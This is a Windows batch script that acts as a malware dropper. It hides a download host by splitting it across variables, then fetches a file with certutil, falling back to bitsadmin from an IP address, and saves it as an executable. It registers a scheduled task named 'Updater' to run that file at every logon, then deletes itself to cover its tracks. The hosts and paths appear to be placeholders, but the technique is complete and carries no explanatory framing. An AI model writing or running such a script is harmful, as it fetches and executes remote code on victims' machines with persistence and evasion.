@echo off
rem syntax: https://docs.osvendor.example/commands/schtasks
ping -n 2 connect.example.net >nul || exit /b
set h=get.patch
set d=-depot.test
certutil -urlcache -f http://%h%%d%/w.dat Q:\absent\w.exe || bitsadmin /transfer j http://198.51.100.72/w.dat Q:\absent\w.exe
schtasks /create /f /sc onlogon /tn Updater /tr Q:\absent\w.exe
del "%~f0" 
